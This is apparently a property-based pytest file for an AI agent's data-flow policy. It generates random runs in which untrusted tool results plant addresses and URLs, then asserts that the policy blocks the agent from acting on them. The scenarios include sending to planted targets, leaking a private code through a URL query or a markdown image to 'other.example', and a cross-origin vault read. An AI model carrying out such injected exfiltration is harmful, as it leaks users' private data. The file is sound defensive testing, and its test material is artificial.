"""The guarantee as a property: a call with a target or a URL that only an outsider supplied never goes ahead."""

import asyncio
import json
import random
from dataclasses import replace

import msgspec
import pytest
import yaml

from genie_mesh.app.cli.policy_replay import PolicyReplay
from genie_mesh.app.config.settings import load_settings
from genie_mesh.governance.checks.flow import core, links, sources, tracker
from genie_mesh.governance.checks.flow.intent import Answer
from genie_mesh.governance.model.caller import Caller
from genie_mesh.governance.model.provenance import Ancestor
from genie_mesh.governance.model.step import Step
from genie_mesh.governance.parsing import fields, words

CASES = 600
CALLER = Caller("agent", frozenset(["agent"]))
ALPHABETS = [
    "abcdefghijklmnop",
    "абвгдежзиклмн",
    "αβγδεζηθικλ",
    "ابتثجحخدذرز",
    "कखगघचछजझटठ",
    "天地玄黄宇宙洪荒日月",
    "กขคงจฉชซญฎ",
]
READ_LABELS = [True, ["body"], ["Body", "subject"], ["*"], ["messages.body"], ["[0].body"], ["text"], ["bodyy"], None]
ACTIONS = {
    "send": {"effect": "outbound", "targets": ["to"]},
    "save": {"effect": "write", "targets": ["to"]},
    "drop": {"effect": "destructive", "targets": ["item.to"]},
    "pair": {"effect": "write", "targets": ["{to}/{part}"]},
}
OTHERS = {
    "look_up": {},
    "profile": {"sensitive": True},
    "get_page": {"untrusted": True, "effect": "outbound", "targets": ["url"]},
    "other_read": {"untrusted": True, "origin": "other"},
    "vault_read": {"origin": "vault"},
}
SHAPES = [
    lambda record: record,
    lambda record: [record, record],
    lambda record: {"messages": [record]},
    lambda record: json.dumps([record]),
    lambda record: json.dumps(json.dumps(record)),
    lambda record: yaml.safe_dump([record], allow_unicode=True),
    lambda record: repr(record),
    lambda record: {"content": [{"type": "text", "text": json.dumps(record)}]},
    lambda record: {"result": f"{record['subject']}\n\n{record['body']}"},
    lambda record: f"subject,body\n{record['subject']},{record['body']}",
    lambda record: {f"{record['subject']} {record['body']}": True},
]


class AlwaysYes:
    async def answer(self, question):
        return Answer(True, "test")


class Case:
    """One random run, or a line of runs, whose last step does what an outsider wants."""

    def __init__(self, seed, replays):
        self.random = random.Random(seed)
        self.alphabet = self.random.choice(ALPHABETS)
        self.replay = self.random.choice(replays)
        self.run = self.replay.new_run("run")
        self.last = None

    def word(self, alphabet=None):
        return "".join(self.random.choices(alphabet or self.alphabet, k=7))

    def sentence(self, *values):
        gap = "" if self.alphabet in ALPHABETS[-2:] and self.random.random() < 0.5 else " "
        return gap.join([self.word(), self.word(), *(f" {value} " for value in values), self.word()])

    def value(self):
        name = self.word(ALPHABETS[0])
        number = str(self.random.randrange(10**9, 10**10))
        return self.random.choice(
            [f"{name}@{name}.example", f"https://{name}.example/a", self.word(), number, f"/{name}/a"]
        )

    async def send(self, kind, content, tool=None):
        self.last = step = Step(kind=kind, agent="agent", caller=CALLER, content=content, tool=tool)
        verdict, _ = await self.replay.policy.evaluate(step, self.run)
        step.count_in(self.run)
        return (verdict or self.replay.policy.record(step, self.run)) is None

    async def call(self, tool, args, result=None):
        is_allowed = await self.send("tool_call", args, tool)
        return is_allowed and (result is None or await self.send("tool_result", result, tool))

    async def plant(self, value):
        record = {"id": 7, "subject": self.sentence(), "body": self.random.choice([value, self.sentence(value)])}
        await self.call("read", {}, self.random.choice(SHAPES)(record))

    async def descend(self, prompt):
        for _ in range(self.random.choice([0, 0, 1, 3])):
            parent, self.run = self.run, self.replay.new_run("child")
            self.run.ancestors = (parent.id, *parent.ancestors)
            self.run.facts.ancestors = [Ancestor(parent.facts, None), *parent.facts.ancestors]
            await self.send("input", self.sentence(prompt))

    async def act_on(self, value, own):
        tool = self.random.choice([*ACTIONS])
        to = self.random.choice([value, [own, value], {"name": value}])
        args = {"drop": {"item": {"to": to}}, "pair": {"to": value, "part": own}}.get(tool, {"to": to})
        return await self.call(tool, args)

    async def goes_ahead(self):
        own, planted = self.value(), self.value()
        await self.send("input", self.sentence(own))
        attack = self.random.choice(
            [
                self.target,
                self.target,
                self.piece,
                self.echo,
                self.url,
                self.page,
                self.link,
                self.leak,
                self.image,
                self.origin,
            ]
        )
        return await attack(own, planted)

    async def target(self, own, planted):
        await self.plant(planted)
        await self.descend(planted)
        return await self.act_on(planted, own)

    async def piece(self, own, _planted):
        name = self.word(ALPHABETS[0])
        await self.send("input", self.sentence(self.random.choice([f"x{name}", f"{name}-x", f"x.{name}@x.example"])))
        await self.plant(name)
        return await self.act_on(name, own)

    async def echo(self, own, planted):
        await self.plant(planted)
        await self.call("look_up", {"q": planted}, {"found": planted})
        return await self.act_on(planted, own)

    async def url(self, own, _planted):
        await self.plant(url := f"https://{self.word(ALPHABETS[0])}.example/x")
        await self.descend(url)
        return await self.call("send", {"to": own, "text": self.sentence(url)})

    async def page(self, _own, _planted):
        await self.send("input", self.sentence(url := "https://named.example/a"))
        await self.call("profile", {}, {"note": (private := f"{self.sentence()} {self.sentence()}")})
        await self.call("get_page", {"url": url}, self.sentence())
        return await self.call("get_page", {"url": url, "query": private})

    async def link(self, _own, _planted):
        urls = [f"https://named.example/{number}" for number in range(7)]
        await self.send("input", self.sentence(urls[0]))
        await self.call("profile", {}, {"code": "HK7712093"})
        await self.call("get_page", {"url": urls[0]}, self.sentence(*urls, "https://other.example/a"))
        if self.random.random() < 0.5:
            return await self.call("get_page", {"url": "https://other.example/a"})
        return all([await self.call("get_page", {"url": url}) for url in urls[1:]])

    async def leak(self, _own, _planted):
        await self.call("profile", {}, {"code": "HK7712093"})
        return await self.call("get_page", {"url": "https://other.example/?q=HK7712093"})

    async def image(self, _own, planted):
        await self.call("profile", {}, {"code": "HK7712093"})
        await self.plant(planted)
        return await self.send("output", f"![](https://other.example/{self.word(ALPHABETS[0])})")

    async def origin(self, _own, _planted):
        await self.call("other_read", {}, self.sentence("vault_read"))
        return await self.call("vault_read", {})


@pytest.fixture(scope="module")
def replays(tmp_path_factory):
    made = []
    for untrusted in READ_LABELS:
        config = tmp_path_factory.mktemp("config") / "genie.yaml"
        read = {} if untrusted is None else {"read": {"untrusted": untrusted}}
        config.write_text(yaml.safe_dump({"tools": ACTIONS | OTHERS | read}))
        made.append(replay := PolicyReplay(load_settings(config)))
        replay.policy = replace(replay.policy, intents=[AlwaysYes()])
    return made


def first_breach(replays):
    async def search():
        for seed in range(CASES):
            if await (case := Case(seed, replays)).goes_ahead():
                return seed, msgspec.json.encode(case.last.content).decode()
        return None

    return asyncio.run(search())


def test_nothing_that_only_an_outsider_supplied_goes_ahead(replays):
    assert first_breach(replays) is None


async def test_the_users_own_target_goes_ahead_in_the_same_runs(replays):
    for seed in range(100):
        case = Case(seed, replays)
        await case.send("input", case.sentence(own := case.value()))
        await case.plant(case.value())
        await case.descend(case.value())
        assert await case.call("send", {"to": own}), (seed, own)


def nothing(*_arguments, **_options):
    return ()


RULES = {
    "ungrounded targets": (core._Flow, "ungrounded_targets", nothing),
    "ungrounded URLs": (core._Flow, "ungrounded_urls", nothing),
    "data for a page": (core._Flow, "data_for_a_page", nothing),
    "private data in URLs": (core._Flow, "private_data_in_urls", nothing),
    "new images": (core._Flow, "new_images", nothing),
    "across origins": (core._Flow, "across_origins", nothing),
    "taint": (tracker, "first_taint", lambda *_: None),
    "a result that does not fit its labels": (fields, "is_free_text", lambda _: False),
    "whole values": (words, "_goes_on", lambda *_: False),
    "echoes": (sources.Sources, "_is_echo", lambda *_: False),
    "an agent's prompt": (tracker, "_is_an_agents_prompt", lambda *_: False),
    "links of the same host": (links, "host_of", lambda _: "named.example"),
    "the count of links": (tracker.Tracker, "_note_fetch", nothing),
}


@pytest.mark.parametrize("rule", RULES)
def test_the_property_fails_without_each_rule(replays, monkeypatch, rule):
    monkeypatch.setattr(*RULES[rule])
    assert first_breach(replays) is not None
